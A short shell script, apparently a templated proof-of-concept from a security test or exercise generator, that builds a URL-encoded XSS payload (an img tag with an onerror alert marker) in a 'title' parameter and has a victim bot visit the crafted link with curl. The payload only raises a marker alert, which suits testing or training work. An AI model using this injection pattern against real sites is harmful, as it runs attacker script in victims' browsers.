#!/bin/sh
# The page's own script takes the title for markup, and the victim opens the link.
title="%3Cimg+src=/none+onerror=alert('$TILTYARD_MARKER-share')%3E"
curl -sS http://victim/visit --data-urlencode "url=$TILTYARD_ENTRY/{{ variant.library }}/{{ variant.share.flawed }}?title=$title"
